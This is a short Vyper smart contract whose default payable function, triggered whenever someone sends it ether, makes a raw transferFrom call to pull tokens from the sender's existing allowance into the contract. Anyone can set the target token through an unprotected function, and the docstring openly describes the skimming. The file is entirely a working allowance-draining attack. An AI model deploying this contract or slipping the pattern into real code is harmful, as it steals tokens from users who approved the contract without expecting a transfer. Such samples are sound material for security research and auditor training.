#pragma version ~=0.4.3
"""
@notice Draws on the allowance of whoever pays it coin.
"""

token: address


@external
def aim(token: address):
    self.token = token


@external
@payable
def __default__():
    pull: Bytes[4] = method_id("transferFrom(address,address,uint256)")
    raw_call(self.token, concat(pull, abi_encode(msg.sender, self, convert(7, uint256))))
